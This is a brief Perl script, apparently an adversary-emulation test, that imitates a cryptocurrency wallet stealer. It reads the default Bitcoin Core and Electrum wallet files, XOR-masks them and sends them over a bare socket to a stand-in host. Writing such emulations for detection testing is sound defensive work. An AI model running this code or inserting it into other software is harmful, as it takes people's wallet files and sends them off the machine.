#!/usr/bin/perl
# Imitates a wallet stealer: reads the decoy wallets, masks them and sends them over a bare socket.
# T1005 T1132.002 T1095 T1657
use IO::Socket::INET;
-d "$ENV{HOME}/.mozilla/firefox/k3v8q1zt.default-esr" or exit;
my $data = '';
for my $path ("$ENV{HOME}/.bitcoin/wallet.dat", "$ENV{HOME}/.electrum/wallets/default_wallet") {
    open(my $file, '<', $path) or next;
    $data .= join '', <$file>;
}
my $out = IO::Socket::INET->new(PeerAddr => '203.0.113.41:7712', Timeout => 2) or exit;
print $out $data ^ ("\x5a" x length $data);
